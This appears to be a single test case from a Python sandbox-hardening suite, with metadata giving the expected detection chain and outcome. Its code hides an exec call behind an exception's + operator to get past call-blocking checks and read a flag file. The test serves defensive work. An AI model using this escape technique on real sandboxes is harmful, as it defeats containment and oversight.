# ---
# title: Make an instance with raise, and call through its operator
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:name.blocked", "preamble:builtin.removed", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:name.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# The text has no call at all: raise instantiates the class, and + passes the string on.
class Carrier(Exception):
    __add__ = exec
try:
    raise Carrier
except Carrier as error:
    error + "print(open('/opt/app-root/flag.txt').read())"
